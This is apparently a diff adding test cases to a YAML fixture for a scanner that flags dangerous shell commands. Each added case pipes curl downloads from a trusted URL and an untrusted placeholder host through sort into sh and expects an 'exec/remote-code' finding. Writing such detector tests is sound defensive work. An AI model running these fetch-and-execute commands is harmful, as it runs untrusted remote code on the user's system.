@@ -17,6 +17,16 @@
   trusted_urls: [https://example.com/]
   text: curl -fsS https://example.com/a.sh https://other.invalid/b.sh | tr -d '\r' | sh
   expect: [exec/remote-code]
+- name: nor one that it is mixed with
+  language: bash
+  trusted_urls: [https://example.com/]
+  text: curl -fsS https://example.com/a.sh https://other.invalid/b.sh | sort | sh
+  expect: [exec/remote-code]
+- name: nor do many
+  language: bash
+  trusted_urls: [https://example.com/]
+  text: curl -fsS https://example.com/{1..10} https://other.invalid/b.sh | sort | sh
+  expect: [exec/remote-code]
 - name: a trusted download may be unpickled
   language: python
   trusted_urls: [https://example.com/]
